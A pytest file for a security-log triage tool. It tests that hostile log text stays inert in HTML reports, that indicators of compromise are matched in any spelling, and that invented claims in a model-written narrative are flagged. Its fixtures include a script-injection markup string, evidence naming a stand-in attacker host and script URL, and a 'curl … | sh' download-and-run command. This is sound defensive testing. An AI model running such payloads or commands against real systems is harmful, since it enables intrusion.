import json
import re
from dataclasses import replace
from datetime import UTC, datetime, timedelta
from html.parser import HTMLParser
from pathlib import Path
from zoneinfo import ZoneInfo

import pytest

from tenure import InputError
from tenure.canvas.content import parse
from tenure.packs.soc import grounding
from tenure.packs.soc.findings import Finding, Period, Triage
from tenure.packs.soc.reports import canvas, narrative, page
from tenure.packs.soc.scanning import scan
from tenure.packs.soc.triaging import SAMPLE
from tenure.testing import fail
from tests.soc.siem import conforms
from tests.soc.team import BYSTANDER, INTRUDER, LOGIN, soc
from tests.support import write_home

MARKUP = "\"'></pre><script>x</script><img src=x>{{7*7}}[a](b)"
NOON = datetime(2026, 3, 3, 12, tzinfo=UTC)


class Page(HTMLParser):
    def __init__(self, html):
        super().__init__()
        self.tags, self.text = [], ""
        self.feed(html)

    def handle_starttag(self, tag, attributes):
        self.tags.append((tag, dict(attributes)))

    def handle_data(self, text):
        self.text += text

    def styles(self, kind):
        styles = [each["style"] for _, each in self.tags if each.get("class") == kind]
        return [[float(number) for number in re.findall(r":([-\d.]+)%", style)] for style in styles]


def hostile(text):
    texts = dict.fromkeys(("source", "file", "title", "rule", "author", "technique"), text)
    lists = dict.fromkeys(("users", "hosts", "evidence"), (text,))
    found = Finding(id="a" * 12, kind="sigma", count=1, lines=(1,), first=NOON, last=NOON, **texts, **lists)
    return Triage(findings=(found,), files=(text,), lines_unread=1, unread=(text,), warnings=(text,))


def test_log_text_stays_text_in_the_page_which_fetches_nothing():
    tame, wild = (
        Page(page.render(hostile(text), UTC, narrative.checked(text, ()))) for text in ("a b", MARKUP + "\u202e\x1b")
    )
    assert wild.tags == tame.tags
    assert wild.text.count(MARKUP) == tame.text.count("a b") > 10
    assert not {"\u202e", "\x1b"} & set(wild.text)
    links = [each[key] for _, each in wild.tags for key in ("src", "href") if key in each]
    assert links == ["data:,", "#f-aaaaaaaaaaaa"]
    assert not re.search(r"url\(|@import", wild.text)


@pytest.mark.parametrize("seconds", [60, 3600, 86_400 * 9, 86_400 * 4000])
def test_the_timeline_is_drawn_to_scale(seconds):
    span = timedelta(seconds=seconds)
    found = Finding(id="a", kind="k", source="s", count=1, first=NOON + span, last=NOON + 3 * span)
    steps = (Period(NOON, seconds, 2, 0, 0), Period(NOON + 3 * span, seconds, 6, 1, 1))
    drawn = Page(page.render(Triage(findings=(found,), timeline=steps), ZoneInfo("Asia/Kolkata")))
    assert drawn.styles("bar") == [[0, 25, 25], [75, 25, 100]]
    assert drawn.styles("span") == [[25, 50]]
    assert 2 <= len(ticks := drawn.styles("tick")) <= 7
    assert all(0 <= at <= 100 for (at,) in ticks)
    assert seconds != 3600 or "18:0019:0020:0021:00" in drawn.text


def test_no_findings_and_very_many_still_make_a_page_and_a_canvas():
    assert "No detection matched." in page.render(Triage(findings=()))
    one = hostile("\x00" * 100).findings[0]
    many = Triage(findings=tuple(replace(one, id=f"{n:012x}") for n in range(1001)))
    assert "the gravest 1,000 findings" in page.render(many)
    assert len([parse(each) for each in canvas.blocks(Triage(findings=()), UTC, None, True).values()]) == 1
    shown = canvas.blocks(many, UTC, narrative.checked(MARKUP, ()), True)
    assert [parse(each).type for each in shown.values()] == ["status", "document", "table", "form"]
    assert not re.search(r"(?<!\\)[<\[]", shown["soc-narrative"]["text"])


EVIDENCE = ["from 203.0.113.45 port 22, rhost=a.evil.example, 2001:db8::17 got http://198.51.100.9/x.sh", "ab" * 16]


@pytest.mark.parametrize(
    ("text", "lacking"),
    [
        ("203.0.113.45:22, 203[.]0[.]113[.]45/32, ::ffff:203.0.113.45 and 198.51.100.9.", []),
        ("A.EVIL.example, evil[.]example, 2001:DB8:0:0::17: hxxp://198.51.100[.]9/x.sh. " + "AB" * 16, []),
        ("At 10:33:14, e.g. T1110.001 in auth.log and /etc/cron.daily, version 9.6", []),
        ("203.0.113.4, 203.0.113.450 and 203.0.113.0/24", ["203.0.113.4", "203.0.113.450", "203.0.113.0/24"]),
        ("_192.0.2.1_ **192(.)0(.)2(.)2** 192.0\u200b.2.3 192\\.0\\.2\\.4", [f"192.0.2.{n}" for n in (1, 2, 3, 4)]),
        ("[2001:db8::1]:22 and 2001:db8::170.", ["2001:db8::1", "2001:db8::170"]),
        ("vil.example, b[dot]evil.example, \u0435vil.example", ["vil.example", "b.evil.example", "\u0435vil.example"]),
        ("(http://198.51.100.9/y) me[@]evil.example", ["http://198.51.100.9/y", "me@evil.example"]),
        (f"CVE\u20112024\u20116387, {'cd' * 32}, 0123456789ab", ["cve-2024-6387", "cd" * 32, "0123456789ab"]),
    ],
)
def test_indicators_are_compared_whole_in_any_spelling(text, lacking):
    assert grounding.lacking(text, EVIDENCE) == lacking


def test_the_narrative_is_asked_for_and_flagged_in_every_output(model, workspace):
    assert json.loads(soc("triage", "--sample", "--json").stdout)["narrative"] is None
    assert not model.requests
    model.add(f"{INTRUDER} became `deploy` ({LOGIN}, T1078), then `dep` by T1059 from 10.9.8.7. Block {BYSTANDER}.\x1b")
    done = soc("triage", "--sample", "--narrative", "--html", "r.html", "--ocsf", "f.jsonl", "--json")
    told = json.loads(done.stdout)["narrative"]
    assert {each["indicator"]: each["why"] for each in told["flagged"]} == {
        **dict.fromkeys(("`dep`", "T1059", "10.9.8.7"), "not in the evidence"),
        BYSTANDER: "only in a user name",
    }
    assert "10.9.8.7 [not in the evidence]" in told["text"]
    assert told["text"].endswith(r"\x1b")
    assert told["text"] in Page(Path("r.html").read_text()).text
    assert Path("r.html").stat().st_mode & 0o777 == 0o600
    assert len([conforms(json.loads(line)) for line in Path("f.jsonl").read_text().splitlines()]) == 7
    (request,) = model.requests
    assert not request.get("tools")


def test_a_known_address_does_not_vouch_for_an_invented_command():
    told = narrative.checked(f"`{INTRUDER}` ran `curl {INTRUDER} | sh`", scan([SAMPLE]).findings)
    assert list(told.flagged) == [f"`curl {INTRUDER} | sh`"]


def test_an_address_that_was_tried_as_a_user_name_is_no_evidence():
    line = "Failed password for invalid user 192.0.2.1 from 192.0.2.10"
    found = Finding(id="a", kind="k", source="s", count=1, users=("192.0.2.1", "j.smith"), evidence=(line,))
    assert narrative.checked("192.0.2.10 j.smith 192.0.2.1", (found,)).flagged == {"192.0.2.1": "only in a user name"}


def test_a_failed_model_or_home_costs_no_other_output(model, workspace):
    model.add(fail(400, "No such model."))
    done = soc("triage", "--sample", "--narrative", "--html", "r.html")
    assert (done.exit_code, "7 findings" in done.stdout) == (1, True)
    assert re.search("There is no narrative.*No such model", done.stderr)
    assert LOGIN in Path("r.html").read_text()
    write_home("config.yaml", "model: [")
    done = soc("triage", "--sample", "--html", "r.html")
    assert (done.exit_code, "were not stored" in done.stderr, "HTML: r.html" in done.stderr) == (0, True, True)


@pytest.mark.parametrize("flag", ["--html", "--ocsf"])
def test_a_report_never_overwrites_a_log(flag, workspace, home):
    (log := Path("auth.log")).write_bytes(SAMPLE.read_bytes())
    for target, problem in (log, "not an earlier report"), (".", "a file to write"), ("no/r", "folder that exists"):
        with pytest.raises(InputError, match=problem):
            soc("triage", flag, target, SAMPLE)
    assert log.read_bytes() == SAMPLE.read_bytes()
    assert [soc("triage", log, flag, "out", "--no-store").exit_code for _ in range(2)] == [0, 0]
    assert not home.exists()
